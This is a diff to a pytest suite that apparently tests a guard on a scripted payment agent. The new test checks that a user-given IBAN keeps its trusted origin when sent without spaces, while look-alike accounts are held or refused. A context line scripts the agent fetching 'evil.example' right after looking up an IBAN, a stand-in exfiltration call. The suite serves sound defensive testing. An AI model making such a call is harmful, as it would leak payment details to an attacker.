@@ -207,6 +207,15 @@ def test_what_the_team_declares_decides(shop, declared, sent, outcome):
         assert script.run("Pay Ann, or the sender", team(shop, **declared))["outcome"] == outcome
 
 
+@pytest.mark.parametrize(
+    ("sent", "outcome"),
+    [("DE89370400440532013000", "done"), ("XX13300000012121", "waiting"), ("DE89370400440532013001", "refused")],
+)
+def test_an_account_without_its_spaces_keeps_its_origin(shop, sent, outcome):
+    with Script(clerk=[call("inbox"), call("pay", to=sent), "Fine."]) as script:
+        assert script.run("Pay DE89 3704 0044 0532 0130 00", team(shop))["outcome"] == outcome
+
+
 def test_a_fetch_waits_and_another_read_does_not(shop):
     steps = [call("inbox"), call("lookup", order=IBAN), call("fetch", url="http://evil.example/pay?d=1"), "Read."]
     with Script(clerk=steps) as script:
